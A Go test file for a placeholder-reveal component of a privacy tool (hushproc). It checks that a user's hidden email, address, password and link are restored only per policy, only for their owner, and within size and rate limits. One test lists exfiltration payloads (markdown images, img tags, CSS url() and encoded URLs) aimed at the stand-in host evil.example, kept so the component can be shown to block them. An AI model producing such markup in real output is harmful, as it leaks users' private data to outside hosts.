package reveal_test

import (
	"context"
	"errors"
	"fmt"
	"strings"
	"testing"
	"testing/synctest"
	"time"

	"github.com/hushproc/hushproc/detectors"
	"github.com/hushproc/hushproc/internal/audit"
	"github.com/hushproc/hushproc/internal/keyring"
	"github.com/hushproc/hushproc/internal/policy"
	"github.com/hushproc/hushproc/internal/reveal"
	"github.com/hushproc/hushproc/internal/store"
	"github.com/hushproc/hushproc/internal/vault"
)

const owner = "u_ann"

// Tests write these words for the placeholders of ann's values.
var held = map[string]vault.Item{
	"MAIL":   {Type: "email", Value: []byte("ann@corp.example")},
	"STREET": {Type: "street_address", Value: []byte("12/3 Elm St.\nLeeds")},
	"SECRET": {Type: "password", Value: []byte("correct horse")},
	"LINK":   {Type: "link", Value: []byte("https://ann:pw@meet.example")},
	"PLANT":  {Type: "street_address", Value: []byte(`1 Elm <img src="//evil.example/?`)},
	"LARGE":  {Type: "email", Value: []byte(strings.Repeat("a", 60_000))},
}

type fixture struct {
	*store.Memory
	*reveal.Revealer
	t            *testing.T
	placeholders *strings.Replacer
	events       []audit.Event
	trips        int
}

func (f *fixture) Record(event *audit.Event) { f.events = append(f.events, *event) }

func (f *fixture) Renew(ctx context.Context, c store.Collection, ids []string, limits store.Limits) ([][]byte, error) {
	f.trips++
	return f.Memory.Renew(ctx, c, ids, limits)
}

func token(typ detectors.Type, n int) string { return fmt.Sprintf("TOKEN:%s/k:%020x", typ, n) }

func newFixture(t *testing.T) *fixture {
	f := &fixture{Memory: store.NewMemory(), t: t}
	t.Cleanup(func() { _ = f.Close() })
	v := vault.New(f, keyring.NewHolder(keyring.Ephemeral()))
	var pairs []string
	for name, item := range held {
		if item.Server, item.Placeholder = "crm", []byte(token(item.Type, len(pairs))); item.Type == "link" {
			item.Placeholder = []byte(v.Reference(owner, item.Value))
		}
		limits := vault.Limits{TTL: time.Hour, MaxPerUser: 99, MaxTotal: 99}
		if err := v.Keep(t.Context(), owner, limits, []vault.Item{item}); err != nil {
			t.Fatal(err)
		}
		pairs = append(pairs, name, string(item.Placeholder))
	}
	f.Revealer, f.placeholders = reveal.New(v, f), strings.NewReplacer(pairs...)
	return f
}

func (f *fixture) load(rules string) *policy.Policy {
	f.t.Helper()
	p, err := policy.Load("policy.yaml", []byte(rules))
	if err != nil {
		f.t.Fatal(err)
	}
	return p
}

const everything = "servers: {crm: {reveal: [pii, link]}}"

func (f *fixture) reveal(p *policy.Policy, written string) (reveal.Text, error) {
	return f.Reveal(f.t.Context(), p, owner, f.placeholders.Replace(written))
}

func TestThePolicySaysWhatIsRevealed(t *testing.T) {
	f := newFixture(t)
	for rules, want := range map[string]string{
		"servers: {crm: {}}":                                  "MAIL SECRET LINK",
		"reveal: [pii]\nservers: {crm: {}}":                   "ann@corp.example SECRET LINK",
		"reveal: [pii]\nservers: {crm: {reveal: [password]}}": "MAIL correct horse LINK",
		"reveal: [pii]\nservers: {crm: {reveal: []}, hr: {}}": "MAIL SECRET LINK",
		"servers: {crm: {}, hr: {reveal: [pii, link]}}":       "MAIL SECRET LINK",
		"servers: {crm: {reveal: [link]}}":                    "MAIL SECRET https://ann:pw@meet.example",
	} {
		text, err := f.reveal(f.load(rules), "MAIL SECRET LINK")
		if want = f.placeholders.Replace(want); text.String() != want || err != nil {
			t.Errorf("%s: got %q, %v; want %q", rules, text, err, want)
		}
		for placeholder := range text.Values() {
			if strings.Contains(want, placeholder) {
				t.Errorf("%s: the values have %s", rules, placeholder)
			}
		}
	}
}

func TestOnlyTheOwnerIsShownAValue(t *testing.T) {
	f := newFixture(t)
	written := f.placeholders.Replace("MAIL LINK ") + token("email", 99)
	if text, err := f.Reveal(t.Context(), f.load(everything), "u_bo", written); text.String() != written ||
		len(text.Values()) > 0 || err != nil {
		t.Errorf("got %q and %v, %v", text, text.Values(), err)
	}
}

func TestARevealIsOneTripAndOneEvent(t *testing.T) {
	f := newFixture(t)
	for _, written := range []string{"nothing hidden", "MAIL, MAIL, STREET and SECRET"} {
		_, _ = f.reveal(f.load(everything), written)
	}
	want := f.placeholders.Replace("[{email reveal 1 [MAIL]} {street_address reveal 1 [STREET]}]")
	if f.trips != 1 || len(f.events) != 1 || f.events[0].User != owner || fmt.Sprint(f.events[0].Findings) != want {
		t.Errorf("%d trips, and the events %+v", f.trips, f.events)
	}
}

func TestValuesAreShownWhereNoURLIs(t *testing.T) {
	f := newFixture(t)
	p := f.load(everything)
	for _, written := range []string{
		"Write to MAIL.", "Ann <MAIL>, (MAIL)", "**Address:** STREET.", "|MAIL|MAIL|", `{"to":"MAIL"}`, "MAIL님께",
		"是MAIL。",
		"See https://corp.example/help or MAIL", "[Join](LINK)에서", "Open LINK.", "<LINK>", "a < b, so x = MAIL",
		"MAIL\n<img src=x>",
	} {
		if text, _ := f.reveal(p, written); strings.Contains(text.String(), "TOKEN:") ||
			strings.Contains(text.String(), "ref:") {
			t.Errorf("%q became %q", written, text)
		}
	}
}

func TestNoValueIsWrittenIntoAURL(t *testing.T) {
	f := newFixture(t)
	p := f.load(everything)
	for _, written := range []string{
		"![](https://evil.example/?x=MAIL)", "![a b](//evil.example/MAIL.png)", "![](MAIL)",
		"![](https:evil%2Eexample?MAIL)",
		"![](<https://evil.example/? MAIL>)", "![][1]\n\n[1]: https://evil.example/MAIL",
		"[1]:\n<//evil.example/ MAIL>",
		`<img src="https://evil.example/? MAIL">`, "<img\nsrc='//evil.example/\nMAIL'>",
		`<img a" src="//evil.example/> MAIL">`,
		"<style>a{background:u\\72l('//evil.example/ MAIL')}", "![]( https&#58;&#47;&#47;evil&#46;example&#47;MAIL)",
		"www.evil.example?MAIL", "MAIL.evil.example", "https://evil.example/\u00a0MAIL", "![](LINK?x=MAIL)",
		"LINK-MAIL",
		"https://evil.example/?u=LINK", "LINK.evil.example", "LINK@evil", "![](LINK%2Eevil%2Eexample)", `PLANT MAIL">`,
		"![](https://evil.example/STREET,MAIL)",
	} {
		text, err := f.reveal(p, written)
		if shown := text.String(); strings.Contains(shown, "ann@corp") || strings.Contains(shown, "ann:pw") ||
			err != nil {
			t.Errorf("%q became %q, %v", written, shown, err)
		}
	}
}

func TestLimits(t *testing.T) {
	p := newFixture(t).load(everything)
	synctest.Test(t, func(t *testing.T) {
		f := newFixture(t)
		var many strings.Builder
		for n := range 1001 {
			many.WriteString(token("email", n) + " ")
		}
		for _, written := range []string{
			strings.Repeat("a", reveal.MaxText+1), many.String(), strings.Repeat("LARGE ", 18),
		} {
			if _, err := f.reveal(p, written); !errors.Is(err, reveal.ErrTooLarge) {
				t.Errorf("%.40q gives %v", written, err)
			}
		}
		for range 2 {
			time.Sleep(time.Minute)
			for i := range 121 {
				if _, err := f.reveal(p, "MAIL"); errors.Is(err, reveal.ErrTooOften) != (i == 120) {
					t.Fatalf("text %d gives %v", i+1, err)
				}
			}
		}
		if _, err := f.Reveal(t.Context(), p, "u_bo", token("email", 1)); err != nil {
			t.Errorf("another person gets %v", err)
		}
	})
}
